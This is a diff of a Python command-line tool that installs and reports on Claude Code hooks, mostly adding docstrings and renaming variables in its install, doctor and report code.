@@ -17656,21 +19270,27 @@ def show_changes(plan: Plan, paths: Iterable[Path]) -> None:
 
 
 def severity_counts(findings: list[Finding]) -> str:
-    numbers = Counter(finding.severity for finding in findings)
-    return ", ".join(plural(numbers[severity], severity) for severity in SEVERITIES)
+    """Format the number of findings of each severity, as in "1 error, 2 warnings, 0 notes"."""
+    counts = Counter(finding.severity for finding in findings)
+    return ", ".join(plural(counts[severity], severity) for severity in SEVERITIES)
 
 
 # --- Problem entries ---
-# One cause, one entry: the same for `doctor`, `report` and the page.
+# Each problem is shown as one entry, which `doctor`, `report` and the HTML page share.
 
-MOST_NAMED = 6  # projects in one command
+MOST_NAMED = 6  # the most projects to list in a suggested command
 
 
 def project_arguments(projects: Iterable[Project], scanned: Sequence[str] = ()) -> str:
-    """Return the arguments that name these projects: --scan, if many lie in one such folder."""
+    """Return the command-line arguments that select these projects, for a suggested command.
+
+    If more than three projects all lie in one of the `scanned` folders, use `--scan FOLDER`.
+    Otherwise list their paths, up to MOST_NAMED. The user scope becomes `--user`.
+    """
     projects = list(projects)
     roots = [str(project.root) for project in projects if project.root]
-    words = ["--user"] if len(roots) < len(projects) else []
+    has_user_scope = len(roots) < len(projects)  # only the user scope has no root
+    words = ["--user"] if has_user_scope else []
     for folder in scanned:
         if len(roots) > 3 and all(is_inside(root, folder) for root in roots):
             return " ".join([*words, "--scan", quoted_path(folder)])
@@ -17681,22 +19301,25 @@ def project_arguments(projects: Iterable[Project], scanned: Sequence[str] = ()) 
 
 
 def common_folder(projects: Iterable[Project]) -> list[str]:
-    """List the one folder that holds these projects, or none if it is the home or above it."""
+    """Return [the projects' common parent folder], or [] if that is $HOME or a folder above it."""
     roots = [str(project.root) for project in projects if project.root]
     folder = os.path.commonpath(roots) if roots else "/"
     return [] if is_inside(real_path(getenv("HOME")), folder) else [folder]
 
 
 def can_be_repaired(finding: Finding, workspace: Workspace) -> bool:
+    """Whether `doctor --fix` has a repair for a finding, and would judge the repair safe."""
     hook = finding.hook
     if not (hook and hook.is_editable and (finding.edits or finding.script)):
         return False
-    checks = [each for each in CHECKS.values() if each.repairable]
+    checks = [check for check in CHECKS.values() if check.repairable]
     findings = findings_on(hook, checks, workspace)
     return not why_not_repair(hook, repaired_command(hook, findings), workspace)
 
 
 class NextStep(NamedTuple):
+    """The command that a problem's entry suggests, and the label printed before it."""
+
     word: str  # "run" if the command mends or explains a problem, "then" if it checks a repair
     command: str
 
@@ -17706,8 +19329,9 @@ def next_step(problem: Problem, workspace: Workspace) -> NextStep:
     first = problem.first
     remedy = first.check.next_command
     projects = project_arguments(problem.projects, workspace.scanned)
-    if remedy.startswith("claude "):
+    if remedy.startswith("claude "):  # a complete Claude Code command, not one of ours
         return NextStep("run", remedy)
+    # Checking a repair runs doctor's checks again, so only the gravest few findings are tried.
     if any(can_be_repaired(finding, workspace) for finding in problem.findings[:5]):
         remedy = "doctor --fix"
     if remedy:
@@ -17720,7 +19344,7 @@ def next_step(problem: Problem, workspace: Workspace) -> NextStep:
 
 
 def explaining_arguments(finding: Finding, hook: Runnable) -> str:
-    """Return the `probe` or `why` command, without our name, that shows how a hook fails."""
+    """Return hooktool's arguments (`probe ...` or `why ...`) that show how a hook fails."""
     folder = quoted_path(finding.folder or finding.project.root or current_folder())
     if finding.from_probe:
         return f"probe {folder}"
@@ -17728,7 +19352,8 @@ def explaining_arguments(finding: Finding, hook: Runnable) -> str:
 
 
 def problem_as_json(problem: Problem, workspace: Workspace) -> Json:
-    names = workspace.project_names
+    """Return a problem as `--json` prints it. The terminal and the page render this dict too."""
+    project_names = workspace.project_names
     first = problem.first
     step, command = next_step(problem, workspace)
     return {
@@ -17740,7 +19365,7 @@ def problem_as_json(problem: Problem, workspace: Workspace) -> Json:
         "where": "this machine" if problem.is_machine_specific else "the repository",
         "count": len(problem.hooks),
         "hooks": unique(hook.name for hook in problem.hooks),
-        "projects": [names.get(project, str(project)) for project in problem.projects],
+        "projects": [project_names.get(project, str(project)) for project in problem.projects],
         "places": [f"{tilde_path(file)}:{line}" for file, line in problem.places],
         "since": exact_timestamp(problem.since) if problem.since else None,
         "unchanged_since": exact_timestamp(problem.unchanged_since),
@@ -17751,7 +19376,10 @@ def problem_as_json(problem: Problem, workspace: Workspace) -> Json:
 
 
 def problem_extent(problem: Json) -> str:
-    """Say how far a problem reaches, whose it is, and since when."""
+    """Describe a problem's reach, as in "3 hooks in shop, blog; in the repository; since ...".
+
+    `problem` is a dict from `problem_as_json`.
+    """
     parts = []
     if problem["count"] > 1 or len(problem["projects"]) > 1:
         noun = "hook" if problem["count"] else "place"
@@ -17765,6 +19393,11 @@ def problem_extent(problem: Json) -> str:
 
 
 def problem_lines(problem: Json, word: str, in_full: bool) -> list[str]:
+    """Return a problem's entry for the terminal: the message, location, fix and next command.
+
+    `word` is the status or severity that starts the entry. With `in_full`, list every hook and
+    location.
+    """
     names = first_few(problem["hooks"], None if in_full else 3)
     places = problem["places"] if in_full else problem["places"][:1]
     where = f"{', '.join(places)} [{problem['code']}]; {problem_extent(problem)}"
@@ -17777,9 +19410,9 @@ def problem_lines(problem: Json, word: str, in_full: bool) -> list[str]:
 
 
 def show_entries(problems: list[Json], key: str, most_lines: float) -> None:
-    """Print as many whole problems as fit in `most_lines`, and at least one.
+    """Print as many complete problem entries as fit in `most_lines`, and at least one.
 
-    Each begins with a coloured word: its "status" or its "severity", as `key` says.
+    `key` is "status" or "severity": the field whose value, coloured, starts each entry.
     """
     in_full = most_lines == FOREVER
     lines_used = 0
@@ -17795,23 +19428,27 @@ def show_entries(problems: list[Json], key: str, most_lines: float) -> None:
 
 # --- Arguments ---
 
-TIME_UNITS = {"s": 1, "m": 60, "h": 3600, "d": DAY, "w": 7 * DAY}
+TIME_UNITS = {"s": 1, "m": 60, "h": 3600, "d": DAY, "w": 7 * DAY}  # in seconds
 
 
 class UsageError(ExpectedError):
-    """Options that do not go together."""
+    """A mistake on the command line, such as conflicting options. The exit code is 2."""
 
 
 class Option(NamedTuple):
+    """A command-line argument, as given to `parser.add_argument(name, **settings)`."""
+
     name: str
     settings: Json
 
 
 class Command(NamedTuple):
+    """One of hooktool's subcommands, as registered by `@subcommand`."""
+
     run: Callable[[argparse.Namespace], int]
     options: tuple[Option, ...]
-    needs_home: bool
-    is_listed: bool  # in the first help screen
+    needs_home: bool  # it refuses to run unless $HOME is an absolute path
+    is_listed: bool  # shown by `hooktool --help`
 
 
 COMMANDS: dict[str, Command] = {}  # in the order of the help screen
@@ -17820,9 +19457,10 @@ COMMANDS: dict[str, Command] = {}  # in the order of the help screen
 def subcommand(
     *options: Option, needs_home: bool = True, listed: bool = True
 ) -> Callable[[Item], Item]:
-    """Register `do_NAME`, which takes the arguments and returns the exit status.
+    """Return a decorator that registers the function `do_NAME` as the subcommand NAME.
 
-    Its docstring is the help: a summary, a blank line, then examples.
+    The function takes the parsed arguments and returns the exit code. Its docstring is the help: a
+    summary, a blank line, then examples.
     """
 
     def register(function: Any) -> Any:
@@ -17834,7 +19472,7 @@ def subcommand(
 
 
 def option(name: str, text: str, **settings: Any) -> Option:
-    """Declare an argument, with settings as for argparse. With none, it is a flag."""
+    """Declare an argument with help `text` and argparse `settings`. No settings means a flag."""
     return Option(name, {"help": text, **(settings or {"action": "store_true"})})
 
 
@@ -17843,9 +19481,9 @@ def repeatable_option(name: str, text: str, metavar: str) -> Option:
 
 
 def parse_time(text: str) -> float:
-    """Parse `7d`, `12h`, `30m` or a date into seconds since 1970."""
-    if found := re.fullmatch(r"(\d{1,6})([smhdw])", text):
-        number, unit = found.groups()
+    """Parse an age (`7d`, `12h`, `30m`) or an ISO date (UTC by default) into a Unix timestamp."""
+    if match := re.fullmatch(r"(\d{1,6})([smhdw])", text):
+        number, unit = match.groups()
         return max(0, time.time() - int(number) * TIME_UNITS[unit])
     try:
         when = datetime.fromisoformat(text.replace("Z", "+00:00"))
@@ -17862,12 +19500,14 @@ def parse_positive(text: str) -> int:
 
 
 def glob_fits(pattern: str | None, name: str) -> bool:
+    """Whether a name equals or matches a glob pattern. A pattern of None matches every name."""
     from fnmatch import fnmatchcase
 
     return pattern is None or pattern == name or fnmatchcase(name, pattern)
 
 
 def pattern_names_hook(pattern: str | None, name: str | None, hook_id: str | None) -> bool:
+    """Whether a pattern from the command line matches a hook's name, or equals its id."""
     return glob_fits(pattern, name or "") or pattern == hook_id
 
 
@@ -17878,7 +19518,11 @@ def is_named(pattern: str | None, entry: Entry) -> bool:
 
 
 def hook_test(pattern: str | None, project: Project) -> Callable[[str | None, str | None], bool]:
-    """Make a test of whether a name and an id in the log are of the hook that `pattern` names."""
+    """Return a predicate `(name, hook_id)` for whether a log record's hook matches `pattern`.
+
+    A hook's name in the report can differ from its name in the log, so the pattern is also resolved
+    to the ids of the project's current hooks.
+    """
     hooks = candidate_hooks(Inventory([project]), project) if pattern else {}
     ids = {hook.id for hook in hooks if is_named(pattern, hook) and not hook.is_ours}
     return lambda name, hook_id: hook_id in ids or pattern_names_hook(pattern, name, hook_id)
@@ -17901,9 +19545,10 @@ SINCE = option(
 
 
 class Selection:
-    """The projects that PROJECTS, USER_HOOKS and SCAN name, or else the current one.
+    """The projects chosen on the command line (PROJECT, --user, --scan), or else the current one.
 
-    With `exact`, a named folder is itself the project, even if it lies within another.
+    With `exact`, a named folder is itself the project, even if it lies within another project.
+    PROJECT arguments that are in `excluding` are ignored.
     """
 
     def __init__(
@@ -17914,9 +19559,9 @@ class Selection:
         plugins: bool = False,
     ) -> None:
         self.plugins = plugins  # whether a plugin's source folder is a project
-        folders = getattr(args, "scan", [])
-        self.scanned: list[str] = []
-        self.is_named = bool(args.projects or folders)
+        scan_folders = getattr(args, "scan", [])
+        self.scanned: list[str] = []  # the --scan folders, resolved
+        self.is_named = bool(args.projects or scan_folders)  # --user alone does not count
         self.all_names_valid = True
         self.projects = [USER_SCOPE] if getattr(args, "user", False) else []
         if not self.is_named and not self.projects:
@@ -17924,13 +19569,14 @@ class Selection:
         for path in args.projects:
             if path not in excluding:
                 self.add(path, exact)
-        for folder in folders:
+        for folder in scan_folders:
             with self.warning_of_a_bad_name():
                 self.scanned.append(folder_at(folder))
                 self.projects += scan(folder, plugins)
         self.projects = unique(self.projects)
 
     def add(self, path: str, exact: bool) -> None:
+        """Add the project at a path, and the user scope too if it holds the user's settings."""
         with self.warning_of_a_bad_name():
             project = project_at(path, exact or (self.plugins and is_plugin(path)))
             if project.stands_for_user:
@@ -17939,6 +19585,7 @@ class Selection:
 
     @contextlib.contextmanager
     def warning_of_a_bad_name(self) -> Iterator[None]:
+        """Turn the error from an invalid path into a warning, so the other paths are still used."""
         try:
             yield
         except ExpectedError as failure:
@@ -17948,24 +19595,28 @@ class Selection:
 
 # --- Install commands ---
 
+# The start of an absolute path into a home directory, as in `python3 /home/ann/guard.py`.
 HOME_PATH = re.compile(r"""(^|[\s"'=])/(home|Users|root)/""")
 
 
 def show_installation(done: Installation) -> None:
+    """Print what `install` or `uninstall` did: any diffs, a summary per project, then errors."""
     if done.request.dry_run:
         show_changes(done.plan, done.plan.writes)
-    shown = set()  # copies with one content have one diff
+    # Show what --force would overwrite. Files with identical content share one diff.
+    shown_contents = set()
     for path, write in done.plan.kept.items():
-        if (present := done.plan.current_bytes(path)) not in shown:
-            show_write(path, write, present)
-            shown.add(present)
-    changes = defaultdict(list)
+        if (current_content := done.plan.current_bytes(path)) not in shown_contents:
+            show_write(path, write, current_content)
+            shown_contents.add(current_content)
+    rewraps_by_project = defaultdict(list)
     for change in done.rewraps.values():
         if not change.form.has_prefix_of(change.hook.form):
-            changes[change.hook.project].append(change)
+            rewraps_by_project[change.hook.project].append(change)
     for project in done.projects:
-        say(f"{project}: {headline(done, project, changes[project])}")
-        if any(each.hook.form.is_wrapped and each.form.is_wrapped for each in changes[project]):
+        changes = rewraps_by_project[project]
+        say(f"{project}: {headline(done, project, changes)}")
+        if any(change.hook.form.is_wrapped and change.form.is_wrapped for change in changes):
             say("  brought the prefix of an earlier hooktool up to date")
         for message in unique(done.messages[project]):
             say(f"  {message}")
@@ -17978,17 +19629,19 @@ def headline(done: Installation, project: Project, changes: list[Rewrap]) -> str
     installing = done.request.installing
     verb = "wrap" if installing else "unwrap"
     verb = f"would {verb}" if done.request.dry_run else f"{verb}ped"
-    names = [each.hook.name for each in changes if each.hook.form.is_wrapped != installing]
+    # Leave out hooks that were already wrapped and only had their prefix updated.
+    names = [change.hook.name for change in changes if change.hook.form.is_wrapped != installing]
     line = f"{verb} {plural(len(names), 'hook')}"
     if names:
         line += f" ({first_few(unique(names), 6)})"
-    already = sum(map(is_wrapped_by_us, done.inventory.hooks(project))) - len(names)
-    if installing and already > 0:
-        line += f"; {already} already wrapped"
+    already_wrapped = sum(map(is_wrapped_by_us, done.inventory.hooks(project))) - len(names)
+    if installing and already_wrapped > 0:
+        line += f"; {already_wrapped} already wrapped"
     return line
 
 
 def is_wrapped_by_us(hook: Hook) -> bool:
+    """Whether a hook is wrapped, and is not one of the hooks that hooktool itself registers."""
     return hook.form.is_wrapped and not hook.is_ours
 
 
@@ -17999,13 +19652,13 @@ def has_local_path(hook: Hook) -> bool:
 
 
 def show_install_totals(workspace: Workspace, asked: list[Project]) -> None:
-    """Print the totals of an installation into many projects."""
-    done = [project for project in workspace.projects if project.root]
+    """Print totals after installing into many projects. `asked` includes those that failed."""
+    installed = [project for project in workspace.projects if project.root]
     hooks = workspace.inventory.hooks(*workspace.projects)
     figures = {
-        "projects done": f"{len(done)} of {sum(bool(project.root) for project in asked)}",
+        "projects done": f"{len(installed)} of {sum(bool(project.root) for project in asked)}",
         "hooks wrapped": f"{sum(hook.form.is_wrapped for hook in hooks)} of {len(hooks)}",
-        "unique tags": str(len({project.tag for project in done})),
+        "unique tags": str(len({project.tag for project in installed})),
         "duplicate registrations": str(len(workspace.duplicates)),
         "absolute paths": str(sum(map(has_local_path, hooks))),
     }
@@ -18014,10 +19667,10 @@ def show_install_totals(workspace: Workspace, asked: list[Project]) -> None:
 
 
 def show_checkup(workspace: Workspace, args: argparse.Namespace) -> None:
-    """After installing, say how much doctor finds without reading the log."""
+    """After `install`, print a count of doctor's findings, skipping checks that read the log."""
     if workspace.why_not_recording:
         warn(workspace.why_not_recording)
-    findings = examine(workspace, lambda each: not each.reads_the_log)
+    findings = examine(workspace, lambda check: not check.reads_the_log)
     line = f"doctor, on the text alone: {severity_counts(findings)}"
     if findings:
         words = ["doctor", *args.projects, *(f"--scan={folder}" for folder in args.scan)]
@@ -18028,11 +19681,13 @@ def show_checkup(workspace: Workspace, args: argparse.Namespace) -> None:
 
 
 def show_next_steps(workspace: Workspace, went_well: bool) -> None:
+    """After `install`, suggest what to run next."""
+
     def could_be_wrapped(hook: Hook) -> bool:
         return not (hook.form.is_wrapped or why_bare(hook, workspace.state, workspace.inventory))
 
-    users = workspace.inventory.hooks(USER_SCOPE)
-    if USER_SCOPE not in workspace.projects and any(map(could_be_wrapped, users)):
+    user_hooks = workspace.inventory.hooks(USER_SCOPE)
+    if USER_SCOPE not in workspace.projects and any(map(could_be_wrapped, user_hooks)):
         say(f"Your user hooks are not recorded yet: {how_to_run('install --user')}")
     if not workspace.entries:
         say("There are no hooks here. Name a project that has some, or try --scan DIR.")
@@ -18081,15 +19736,15 @@ def do_install(args: argparse.Namespace) -> int:
         unskip=args.unskip,
     )
     is_new_release = read_or_empty(USER_SCOPE.pinned_copy) != started_source()
-    done = run_request(request)
-    if not (done.plan.writes or is_new_release):  # with nothing to change, it writes nothing
+    installation = run_request(request)
+    if not (installation.plan.writes or is_new_release):  # no change, so write no cache either
         Caches.may_be_written = False
-    show_installation(done)
-    went_well = chosen.all_names_valid and not done.errors
-    workspace = Workspace(done.projects, done.plan.state, done.inventory)
+    show_installation(installation)
+    went_well = chosen.all_names_valid and not installation.errors
+    workspace = Workspace(installation.projects, installation.plan.state, installation.inventory)
     if args.scan or template or len(args.projects) > 1:
         show_install_totals(workspace, chosen.projects)
-    if done.projects and not args.dry_run:
+    if installation.projects and not args.dry_run:
         show_checkup(workspace, args)
         show_next_steps(workspace, went_well)
 
@@ -18109,12 +19764,12 @@ def do_uninstall(args: argparse.Namespace) -> int:
     chosen = Selection(args, excluding=gone)
     forgotten = list(gone.values())
     request = Request(chosen.projects, installing=False, dry_run=args.dry_run, gone=forgotten)
-    done = run_request(request)
-    show_installation(done)
+    installation = run_request(request)
+    show_installation(installation)
     named = chosen.projects + forgotten
-    if others := [tilde_path(each.root) for each in installed if each not in named]:
+    if others := [tilde_path(project.root) for project in installed if project not in named]:
         say(f"Still installed: {first_few(others, 5)}")
-    return int(bool(done.errors) or not chosen.all_names_valid)
+    return int(bool(installation.errors) or not chosen.all_names_valid)
 
 
 # --- Columns ---
@@ -18144,10 +19799,11 @@ def as_html(value: object) -> str:
 
 
 class Column(NamedTuple):
-    """One thing that the report says of each hook.
+    """One field of the report's row for a hook.
 
-    It is always in the JSON. With a title it is in the table too, on the terminal and on the page,
-    where it shows its value unless `text` or `html` makes a cell from the whole JSON row.
+    Every column is in the JSON, as `key: value(health)`. A column with a `title` is also in the
+    table, on the terminal and on the HTML page. Its cell shows the value, unless `text` or `html`
+    is given to compute the cell from the whole JSON row.
     """
 
     key: str
@@ -18155,9 +19811,10 @@ class Column(NamedTuple):
     title: str = ""
     text: Callable[[Json], object] | None = None
     html: Callable[[Json], Markup] | None = None
-    page_title: str = ""
+    page_title: str = ""  # the heading on the page, if not the capitalized title
 
     def cell(self, row: Json) -> Any:
+        """Return this column's plain-text or numeric cell for a hook's JSON row."""
         if self.text:
             return self.text(row)
         value = row[self.key]
@@ -18165,7 +19822,10 @@ class Column(NamedTuple):
 
 
 def counted(key: str) -> Callable[[Json], object]:
-    """Make a column's `text` for a count. If firings may be missing, 12 is "12+" and 0 is "?"."""
+    """Return a `Column.text` function that shows the count `row[key]`.
+
+    If some firings may be unrecorded, 12 is shown as "12+" and 0 as "?".
+    """
 
     def cell(row: Json) -> object:
         if not row["at_least"]:
@@ -18176,23 +19836,30 @@ def counted(key: str) -> Callable[[Json], object]:
 
 
 def two_lines(main: str, small: str) -> Markup:
-    """Make a cell of two parts. A long text is cut, and shown whole under the pointer."""
-    title = f"{main} {small}" if len(main + small) > 60 else ""
-    return fill('<td title="{}"><span>{}</span><small>{}</small></td>', title, main, small)
+    """Return an HTML cell with a main line above a small one.
+
+    The page's CSS clips long text, so a long cell also gets the full text as a tooltip.
+    """
+    tooltip = f"{main} {small}" if len(main + small) > 60 else ""
+    return fill('<td title="{}"><span>{}</span><small>{}</small></td>', tooltip, main, small)
 
 
 def name_and_reason(row: Json) -> Markup:
-    if row["status"] in ("alive", "broken", "dead"):  # a problem has its own entry
+    """Return the HTML cell with a hook's name, above the reason or the code for its status."""
+    # A broken or dead hook's full reason is in the list of problems, so its code is enough here.
+    if row["status"] in ("alive", "broken", "dead"):
         return two_lines(row["hook"], (row["code"] or "").replace("-", " "))
     return two_lines(row["hook"], row["reason"])
 
 
 def status_cell(row: Json) -> Markup:
+    """Return the HTML cell for a status. The page sorts by `data-order`, not alphabetically."""
     rank = STATUSES.index(row["status"])
     return fill('<td class="{0}" data-order="{1}">{0}</td>', row["status"], rank)
 
 
 def place_of(row: Json) -> str:
+    """Return a row's project name, with the scope added unless it is plain project or user."""
     if row["scope"] in ("project", "user"):
         return str(row["project_name"])
     return f"{row['project_name']} ({row['scope']})"
@@ -18204,6 +19871,7 @@ def last_seen(health: Health) -> str | None:
 
 
 def ago(row: Json) -> str:
+    """Format how long ago a row's hook last fired, as in "3h ago"."""
     if not row["last_seen"]:
         return "unknown" if row["at_least"] else "never"
     seconds = time.time() - seconds_at(row["last_seen"])
@@ -18221,6 +19889,7 @@ def fault_causes(health: Health) -> list[Json]:
 
 
 def lost_output(health: Health) -> dict[str, int]:
+    """Count how often Claude Code discarded a hook's output, by kind of loss."""
     lost = health.activity.lost()
     if health.rewrites_lost:
         lost[REWRITE_LOST] = health.rewrites_lost
@@ -18228,10 +19897,11 @@ def lost_output(health: Health) -> dict[str, int]:
 
 
 def let_through(health: Health) -> int:
-    """Count the calls that went ahead while a guard failed."""
+    """Count the calls that were allowed because a guard had a fault. 0 for any other hook."""
     entry = health.entry
     if not isinstance(entry, Hook) or not health.activity.total.faults:
         return 0
+    # A hook that is not known to be a guard still counts if its text suggests that it is one.
     if not health.is_guard and not (entry.can_refuse and text_suggests_guard(entry)):
         return 0
     counts = health.activity.counts
@@ -18243,15 +19913,22 @@ def failing_since(health: Health) -> str | None:
 
 
 def stop_runs(health: Health) -> Json:
+    """Summarize a hook's streaks of consecutive Stop blocks: how many, and the longest."""
     runs = health.activity.stop_runs()
     return {"runs": len(runs), "longest": max(runs, default=0)}
 
 
 def by_agent(health: Health) -> Json:
     agents = health.activity.agents.items()
-    return {agent: {"fired": each.fired, "blocked": each.blocked} for agent, each in agents}
+    return {agent: {"fired": counts.fired, "blocked": counts.blocked} for agent, counts in agents}
 
 
+# Keys that need a word of explanation:
+#   at_least  the counts are lower bounds, because some firings may be unrecorded
+#   misses    ways to write a file that this guard does not see
+#   proved    None for a hook that is not a guard
+#   did       counts of what Claude Code took from the hook's output, such as "allow"
+#   lost      counts of what Claude Code discarded from the hook's output
 COLUMNS = (
     Column("status", lambda health: health.status.name, "status", html=status_cell),
     Column("hook", lambda health: health.entry.name, "hook", html=name_and_reason),
@@ -18314,13 +19991,15 @@ SHOWN_COLUMNS = [column for column in COLUMNS if column.title]
 
 # --- Report data ---
 
+# The reasons for which a hook from another scope is left out of one project's report.
 NOT_HERE = (
     SkipReason.ELSEWHERE,
     SkipReason.SWITCHED_OFF,
     SkipReason.PLUGIN_OFF,
     SkipReason.SHADOWED,
 )
-ADOPTION_LINES = {  # each is shown if its key is above 0
+# Templates for the counts from `adoption`. A line is shown if the count for its key is above 0.
+ADOPTION_LINES = {
     "agents": "{agents_covered} of {agents} agents "
     "({agents_with_hooks} by hooks, {agents_with_rules} by rules)",
     "skills": "{skills_with_hooks} of {skills} skills",
@@ -18334,7 +20013,7 @@ def busiest_first(row: Json) -> tuple[int, int]:
 
 
 def blockers_by_agent(all_firings: Activity, names: Mapping[Any, str]) -> dict[str, Counter[Any]]:
-    """Count each agent's blocks by hook. `names` maps ids to the names in the report."""
+    """Return {agent: {hook name: number of blocks}}. `names` maps hook ids to display names."""
     blockers: dict[str, Counter[Any]] = defaultdict(Counter)
     for series, outcome, number in all_firings.counts_by_series():
         if outcome.effect == "block":
@@ -18343,11 +20022,12 @@ def blockers_by_agent(all_firings: Activity, names: Mapping[Any, str]) -> dict[s
 
 
 def agent_rows(all_firings: Activity, names: Mapping[Any, str]) -> list[Json]:
+    """Return the report's "agents": each agent's counts and blocking hooks, busiest first."""
     blockers = blockers_by_agent(all_firings, names)
     rows = []
-    for agent, figures in all_firings.agents.items():
+    for agent, counts in all_firings.agents.items():
         by_hook = sorted(blockers[agent].items(), key=lambda item: (-item[1], str(item[0])))
-        rows.append({"agent_type": agent, **vars(figures), "blocked_by": dict(by_hook)})
+        rows.append({"agent_type": agent, **vars(counts), "blocked_by": dict(by_hook)})
     return sorted(rows, key=lambda row: (-row["blocked"], -row["fired"], row["agent_type"]))
 
 
@@ -18361,46 +20041,57 @@ def duplicate_row(pair: Duplicate) -> Json:
 
 
 def uncredited_rows(uncredited: Activity) -> list[Json]:
-    places: dict[tuple[str | None, str | None], Counts] = defaultdict(Counts)
+    """Count, by project tag and event, the transcripts' runs that match no single hook."""
+    counts_by_place: dict[tuple[str | None, str | None], Counts] = defaultdict(Counts)
     for series, outcome, number in uncredited.counts_by_series():
-        places[series.tag, series.event].add(outcome, number)
+        counts_by_place[series.tag, series.event].add(outcome, number)
     rows = []
-    for (tag, event), figures in places.items():
-        rows.append({"tag": tag, "event": event, **vars(figures)})
+    for (tag, event), counts in counts_by_place.items():
+        rows.append({"tag": tag, "event": event, **vars(counts)})
     return rows
 
 
 def agent_rules(workspace: Workspace) -> Iterator[Rule]:
-    """Yield the rules in force that name agents."""
+    """Yield the rules that have an "agents" field, and a rules hook registered to apply them."""
     for rule in runnables(workspace):
         if isinstance(rule, Rule) and "agents" in rule.handler and recorder_of(rule, workspace):
             yield rule
 
 
 def is_for_agent(rule: Rule, agent: Source) -> bool:
-    can_meet = not agent.project.root or rule.loads_in(agent.project)
+    """Whether a rule applies to the agent that the file `agent` defines."""
+    is_user_agent = not agent.project.root  # so it is available in every project
+    can_meet = is_user_agent or rule.loads_in(agent.project)
     return can_meet and rule_covers(rule.handler, agent.name)
 
 
 def active_sources(workspace: Workspace, active: str) -> set[Source]:
-    """Return the sources of the kinds that are active in this way, such as IN_ITS_AGENT."""
+    """Return the sources whose `kind.active` is `active`.
+
+    IN_ITS_AGENT selects agent definitions, and ONCE_INVOKED selects skills and commands.
+    """
     sources = chain.from_iterable(map(workspace.inventory.own_sources, workspace.projects))
     return {source for source in sources if source.kind.active == active}
 
 
 def is_about_any_subagent(hook: Hook) -> bool:
+    """Whether a hook is on SubagentStart or SubagentStop, and is not tied to one agent's file."""
     return subject_field(hook.event) == "agent_type" and not hook.agent
 
 
 def can_object(hook: Hook) -> bool:
-    """Whether a hook, on any event, can object to something. A formatter or a logger cannot."""
+    """Whether a hook, on any event, may refuse something, unlike a formatter or a logger."""
     if hook.type in ("prompt", "agent"):
         return True
     return code_of(hook).tries_to_refuse or text_suggests_guard(hook)
 
 
 def adoption(workspace: Workspace) -> Json:
-    """Count the agents and skills that have checks of their own, for ADOPTION_LINES."""
+    """Count the agents and skills that have their own checks (hooks or rules).
+
+    The keys are the fields of ADOPTION_LINES. "subagent_hooks_unmatched" counts the
+    SubagentStart/Stop hooks with a catch-all matcher.
+    """
     agents = active_sources(workspace, IN_ITS_AGENT)
     skills = active_sources(workspace, ONCE_INVOKED)
     in_frontmatter = [hook for hook in workspace.hooks if hook.source.kind.is_frontmatter]
@@ -18422,11 +20113,15 @@ def adoption(workspace: Workspace) -> Json:
 
 
 class Report:
-    """What the report says: of a whole workspace or, after `narrowed`, of one project in it."""
+    """The data behind `report`, for a whole workspace or, after `narrowed`, for one project.
+
+    `as_json` returns the dict that the terminal and the HTML page both render. Below, a parameter
+    `report: Json` is that dict.
+    """
 
     def __init__(self, workspace: Workspace) -> None:
         self.workspace = workspace
-        self.shown_workspace = workspace  # the projects that it is about
+        self.shown_workspace = workspace  # `narrowed` replaces this with a smaller one
         self.names = workspace.project_names
         self.healths = [assess(entry, workspace) for entry in workspace.entries]
         self.all_firings = workspace.all_firings()
@@ -18436,26 +20131,30 @@ class Report:
             self.healths_by_project[health.entry.project].append(health)
 
     def healths_in(self, project: Project) -> Iterator[Health]:
-        """Yield the health of a project's entries, and of the user's and others that load there."""
-        loaded = candidate_hooks(self.workspace.inventory, project)
+        """Yield the health of a project's own entries, and of others that load in the project.
+
+        The others come from the user scope and from the repository's main checkout.
+        """
+        skip_reasons = candidate_hooks(self.workspace.inventory, project)
         for owner in unique([USER_SCOPE, project.repository, project]):
             for health in self.healths_by_project.get(owner, ()):
                 entry = health.entry
-                is_elsewhere = isinstance(entry, Hook) and loaded.get(entry) in NOT_HERE
+                is_elsewhere = isinstance(entry, Hook) and skip_reasons.get(entry) in NOT_HERE
                 if owner == project or not is_elsewhere:
                     yield health
 
     def narrowed(self, project: Project) -> Report:
         """Return the same report for one project, without assessing anything again."""
-        part = copy.copy(self)
-        whole = self.workspace
-        part.shown_workspace = Workspace([USER_SCOPE, project], whole.state, whole.inventory)
-        part.all_firings = self.all_firings.in_project(project)
-        part.uncredited = self.uncredited.in_project(project)
-        part.healths = [health_in(project, health) for health in self.healths_in(project)]
-        return part
+        project_report = copy.copy(self)
+        state, inventory = self.workspace.state, self.workspace.inventory
+        project_report.shown_workspace = Workspace([USER_SCOPE, project], state, inventory)
+        project_report.all_firings = self.all_firings.in_project(project)
+        project_report.uncredited = self.uncredited.in_project(project)
+        project_report.healths = [health_in(project, health) for health in self.healths_in(project)]
+        return project_report
 
     def hook_rows(self) -> list[Json]:
+        """Return a dict for each entry, with the keys of COLUMNS, sorted by status."""
         rows = []
         for health in self.healths:
             rows.append({column.key: column.value(health) for column in COLUMNS})
@@ -18463,11 +20162,12 @@ class Report:
 
     def problems(self) -> list[Json]:
         """List the problems, one for each cause, the gravest first."""
-        failing = [each for each in self.healths if each.status.is_a_problem]
+        failing = [health for health in self.healths if health.status.is_a_problem]
         problems = group_by_cause(finding_for(health, self.workspace) for health in failing)
         return [problem_as_json(problem, self.workspace) for problem in problems]
 
     def project_row(self, project: Project) -> Json:
+        """Return one item of the report's "projects": what is and is not guarded there."""
         occasions = self.workspace.occasions
         guards = Guards(self.workspace, project, self.healths_in(project))
         return {
@@ -18477,10 +20177,11 @@ class Report:
             "subdirectory_calls": occasions.subdirectory_calls(project),
             "worktree_calls": occasions.worktree_calls(project),
             "blind_spots": guards.blind_spots(),
-            "guarded": [each._asdict() for each in guards.of_each_agent()],
+            "guarded": [protection._asdict() for protection in guards.of_each_agent()],
         }
 
     def summary(self, rows: list[Json], places: list[Json]) -> Json:
+        """Return the report's totals. `rows` are the hook rows, and `places` the project rows."""
         total = self.all_firings.total
         observed = sum(row["observed"] for row in rows)
         statuses = Counter(row["status"] for row in rows)
@@ -18497,7 +20198,7 @@ class Report:
             "guards": sum(row["proved"] is not None for row in rows),
             "proved": sum(bool(row["proved"]) for row in rows),
             "projects": len(places),
-            "subdirectory_calls": sum(place["subdirectory_calls"] for place in places),
+            "subdirectory_calls": sum(project_row["subdirectory_calls"] for project_row in places),
             "at_least": self.all_firings.is_partial,
             "damaged_lines": self.workspace.log.damaged,
             "unread_transcript_records": self.workspace.client_evidence.unread,
@@ -18505,7 +20206,8 @@ class Report:
         }
 
